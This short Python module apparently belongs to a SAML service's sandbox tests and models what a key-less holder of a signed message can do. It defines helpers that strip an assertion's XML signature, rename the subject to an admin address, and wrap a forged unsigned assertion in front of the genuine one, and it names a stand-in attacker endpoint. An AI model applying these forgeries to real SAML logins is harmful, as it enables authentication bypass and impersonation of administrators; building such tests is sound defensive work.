"""What someone who holds a message, and none of its signer's keys, can do to it."""

from collections.abc import Iterator
from contextlib import contextmanager
from copy import deepcopy

from soup.sandbox.html import Page
from soup.services.saml import names
from soup.services.saml.wire import bindings, messages, xml
from soup.services.saml.wire.xml import Element

ADMIN = "admin@example.com"
ATTACKERS_ACS = "https://attacker.example/acs"


@contextmanager
def editing(form: Page) -> Iterator[Element]:
    """The Response in a form, which then holds whatever the block made of it."""
    response, _ = bindings.decode("SAMLResponse", form.hidden["SAMLResponse"])
    yield response
    form.hidden |= bindings.encode(names.POST, form.action, response).fields


def rename(assertion: Element) -> None:
    xml.one(assertion, "saml:Subject/saml:NameID").text = ADMIN


def strip_signature(assertion: Element) -> None:
    assertion.remove(xml.one(assertion, "ds:Signature"))


def wrap(assertion: Element) -> None:
    """Puts a forgery in front of the genuine assertion, which stays as it was signed."""
    forgery = deepcopy(assertion)
    forgery.set("ID", messages.new_id())
    strip_signature(forgery)
    rename(forgery)
    assertion.addprevious(forgery)
